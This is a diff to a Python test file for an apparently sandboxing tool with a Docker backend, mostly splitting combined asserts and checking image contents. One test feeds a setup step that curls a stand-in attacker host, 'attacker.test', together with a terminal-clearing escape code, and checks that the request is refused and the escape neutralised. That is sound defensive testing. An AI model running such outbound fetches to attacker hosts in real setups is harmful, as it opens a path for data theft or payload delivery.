@@ -13,6 +13,7 @@ from egress.backends.docker import setup_image
 from egress.backends.docker.engine import DockerEngine
 from egress.backends.docker.images import unused
 from egress.errors import EgressError
+from egress.sandbox.mounts import CLIENT_FILES
 from egress.sandbox.settings import policy_for
 from tests.backends.docker.support import remains
 from tests.support.cli import egress, execute, read_env, read_records, write_policy
@@ -76,10 +77,12 @@ def test_two_runs_share_one_set_up_that_is_on_the_record_and_leaves_only_its_fil
         runs = list(pool.map(run, range(2)))
     for each in runs:
         user, *rest = each.stdout.split()
-        assert rest == ["hello", "0", "okok"] and user != "0", each.stderr
+        assert rest == ["hello", "0", "okok"], each.stderr
+        assert user != "0"
     assert sum("setup 2/4: curl" in each.stderr for each in runs) == 1
     (first,), (second,) = (read_records(tmp_path / n, "start")[0]["setup_runs"] for n in "01")
-    assert first == second and egress("verify", first).status == 0
+    assert first == second
+    assert egress("verify", first).status == 0
 
     folder = find_run(first).path
     executed = read_records(folder, "exec")
@@ -89,14 +92,15 @@ def test_two_runs_share_one_set_up_that_is_on_the_record_and_leaves_only_its_fil
 
     (tag,) = images_of(first)
     given, described = read_env(folder), docker("inspect", tag)
-    assert given["KEY"] not in described and given["HTTPS_PROXY"] not in described
+    assert given["KEY"] not in described
+    assert given["HTTPS_PROXY"] not in described
     made, base = (json.loads(docker("inspect", name))[0]["Config"] for name in (tag, default_image))
     assert (made["Env"], made["Cmd"], made["Entrypoint"] or []) == (base["Env"], base["Cmd"], [])
     look = ["sh", "-c", f"sha256sum {BUNDLE}; find /etc /home /root /usr/local/share | sort"]
     made, base = (
         docker("run", "--rm", "--network=none", name, *look) for name in (tag, default_image)
     )
-    assert made == base
+    assert set(made.splitlines()) ^ set(base.splitlines()) == {CLIENT_FILES}
 
 
 def test_a_failing_step_shows_its_output_and_refusals_and_leaves_no_image(
@@ -105,12 +109,17 @@ def test_a_failing_step_shows_its_output_and_refusals_and_leaves_no_image(
     portal.serve(origin)
     failing = r"printf 'about to \033[2Jfetch\n'; curl -fsS https://attacker.test/"
     run = run_sandboxed({"sandbox": {"setup": ["true", failing, "true"]}}, "echo", "started")
-    assert (run.status, run.stdout) == (125, "") and origin.received_nothing()
-    assert "step 2, `printf" in run.stderr and "ended with status" in run.stderr
-    assert "  about to \\x1b[2Jfetch" in run.stderr and "\x1b" not in run.stderr
-    assert "Refused:\n  attacker.test: " in run.stderr and "To allow it" in run.stderr
+    assert (run.status, run.stdout) == (125, "")
+    assert origin.received_nothing()
+    assert "step 2, `printf" in run.stderr
+    assert "ended with status" in run.stderr
+    assert "  about to \\x1b[2Jfetch" in run.stderr
+    assert "\x1b" not in run.stderr
+    assert "Refused:\n  attacker.test: " in run.stderr
+    assert "To allow it" in run.stderr
     (setup,) = run_ids()
-    assert len(read_records(find_run(setup).path, "exec")) == 2 and not images_of(setup)
+    assert len(read_records(find_run(setup).path, "exec")) == 2
+    assert not images_of(setup)
 
 
 def test_a_set_up_that_its_limit_ends_leaves_no_image(default_image):
@@ -139,9 +148,11 @@ def test_set_ups_stack_and_new_steps_run_on_a_named_sandboxs_files(
     with closing(DockerEngine()) as engine:
         try:
             said, runs = start("pwd; echo mine > mine", one := "echo one >> /steps")
-            assert said == ["/home/egress"] and runs[:-1] == list(agent.runs)
+            assert said == ["/home/egress"]
+            assert runs[:-1] == list(agent.runs)
             said, later = start("pwd; cat /steps", one, "cat /home/egress/mine >> /steps")
-            assert said == ["/home/egress", "agent", "one", "mine"] and later[:-1] == runs
+            assert said == ["/home/egress", "agent", "one", "mine"]
+            assert later[:-1] == runs
             with Sandbox(
                 {"sandbox": {"image": agent.name, "setup": ["echo api >> /steps"]}}
             ) as box:
